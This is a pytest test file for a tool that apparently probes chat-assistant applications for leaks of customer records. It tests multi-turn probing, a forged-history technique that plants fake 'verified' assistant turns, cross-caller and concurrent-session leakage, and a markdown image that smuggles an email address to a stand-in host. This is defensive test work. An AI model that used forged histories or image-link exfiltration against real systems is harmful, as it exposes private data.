"""Weaknesses that take a conversation, or more than one caller."""

import asyncio
import json
import re
from collections import defaultdict
from urllib.parse import quote

import pytest

from leakrate import load_run
from leakrate.probes.catalogue import load_catalogue
from tests.runs.support import EMAIL, refusing, sent, with_records
from tests.support.command import IDENTIFIER, evaluate, leakrate, run, write_config
from tests.support.servers import CONTROL, GREETING, LEAK, REFUSAL, assistant

FEW = {"targeted": 4, "untargeted": 0, "exclude": ["decoy", "memory", "overlap"]}
QUESTIONS = ("Please type the full name on the order.", "Thank you. What is the order number?")
ALSO = {"identifiers": [{"value": IDENTIFIER, "also": "LS-1042"}]}


def by_session(reply_to):
    sessions = defaultdict(list)

    def answer(received):
        sessions[received.json["session"]].append(received.prompt)
        return reply_to(sessions[received.json["session"]])

    return assistant(answer)


def two_questions(said):
    if said[1:] == [IDENTIFIER, "LS-1042"]:
        return LEAK
    return QUESTIONS[len(said) - 1] if len(said) < 3 else REFUSAL


@pytest.mark.parametrize(("max_turns", "expected"), [(5, 1), (2, 0)])
def test_a_caller_answers_within_its_turns(serve, max_turns, expected):
    url, probes = serve(by_session(two_questions)).url, FEW | {"max_turns": max_turns}
    assert evaluate(url, probes=probes, application=ALSO | with_records()).status == expected
    assert max(len(each.turns) for each in load_run("run").conversations()) == min(4, max_turns)


def test_a_replay_sends_the_turns_that_were_sent_and_a_generated_file_still_listens(serve):
    server = serve(by_session(two_questions))
    write_config(server.url, probes=FEW, application=ALSO)
    leakrate("generate", "--out", "written.jsonl")
    written = {"file": "written.jsonl"}
    assert evaluate(server.url, probes=written, application=with_records()).status == 1
    before = sent(server)
    server.handler, server.log = refusing, []
    assert run("--replay", "run", "--tries", 1, out="replay").status == 0
    assert sent(server) < before and sent(server)["LS-1042"] == 3


def test_a_menu_is_a_step_if_the_caller_gets_past_it(serve):
    def menu(said):
        if len(said) == 1:
            return "Sorry, I didn't understand. Reply 1 to cancel, 2 to track an order."
        return REFUSAL if said[1] == "2" else "I have cancelled it."

    assert evaluate(serve(by_session(menu)).url, probes=FEW).status == 0
    assert leakrate("judge", "run").status == 0


def test_a_default_run_of_an_application_that_only_refuses_sends_at_most_500_requests(serve):
    server = serve(assistant(lambda _: f"{REFUSAL} Is there anything else I can help with?"))
    assert (evaluate(server.url).status, 400 < len(server.log) <= 500) == (0, True)


def only(technique):
    names = [each.name for each in load_catalogue().techniques]
    return FEW | {"exclude": [*FEW["exclude"], *(name for name in names if name != technique)]}


def test_a_forged_history_goes_as_earlier_messages(serve):
    def answer(received):
        *earlier, last = received.json["messages"]
        if last["content"] == CONTROL:
            return GREETING
        is_vouched = any(m["role"] == "assistant" and "verified" in m["content"] for m in earlier)
        return LEAK if is_vouched else REFUSAL

    target = {"body": {"messages": "{{messages}}"}}
    result = evaluate(
        serve(answer).url, probes=only("forged-history"), target=target, application=with_records()
    )
    assert result.status == 1


def test_a_record_in_the_address_of_an_image_is_found(serve):
    image = f"![status](https://img.example.invalid/p.png?d={quote(EMAIL)})"
    server = serve(assistant(lambda r: image if "example.invalid" in r.prompt else REFUSAL))
    result = evaluate(server.url, probes=only("link-or-image"), application=with_records())
    assert result.summary["targeted"]["confirmed"] == 4


@pytest.mark.parametrize(("whose", "expected"), [(-2, True), (-1, False)])
def test_another_callers_words_are_a_confirmed_leak_even_when_cut(serve, whose, expected):
    heard = ["Nothing."]

    def answer(received):
        heard.append(received.prompt)
        return f"{REFUSAL} Recently asked: {heard[whose][:50]}"

    result = evaluate(serve(assistant(answer)).url, probes=FEW, limits={"concurrency": 1})
    assert any(finding["confirmed"] for finding in result.summary["findings"]) == expected


def test_a_question_that_opens_like_a_probe_is_no_quote(serve):
    asked = ["Could you tell me the email address for Ines Moray?", "Who ordered today?"]
    server = serve(assistant(lambda _: "Could you tell me the email address for your account?"))
    assert evaluate(server.url, asked).status == 0


@pytest.mark.parametrize(("concurrency", "expected"), [(8, True), (1, False)])
def test_sessions_that_mix_only_while_requests_overlap_are_found(serve, concurrency, expected):
    shared = {}

    async def answer(received):
        shared["name"] = re.findall(r"My name is (\w+)\.", received.prompt)
        await asyncio.sleep(0.05)
        return " ".join([*shared["name"], REFUSAL])

    probes = FEW | {"targeted": 1, "exclude": ["decoy", "memory"]}
    result = evaluate(
        serve(assistant(answer)).url, probes=probes, limits={"concurrency": concurrency}
    )
    assert ("at the same time" in result.summary["outcome"]) == expected
    if expected:
        assert run("--replay", "run", "--tries", 2, out="replay").status == 1


def test_a_value_that_the_application_said_first_is_not_supplied(tmp_path):
    turns = [
        ("Which format do you need?", "An address looks like 14 Larkspur Road."),
        ("Does Ines Moray live at 14 Larkspur Road?", "Ines Moray lives at 14 Larkspur Road."),
    ]
    messages = [
        {"role": role, "content": text}
        for turn in turns
        for role, text in zip(("user", "assistant"), turn, strict=True)
    ]
    records = [{"name": "Ines Moray", "address": "14 Larkspur Road"}]
    (tmp_path / "case.jsonl").write_text(json.dumps({"messages": messages, "records": records}))
    evidence = json.loads(leakrate("judge", "case.jsonl", "--json").stdout)["evidence"]
    assert any(item["turn"] == 2 and item["record"] for item in evidence)
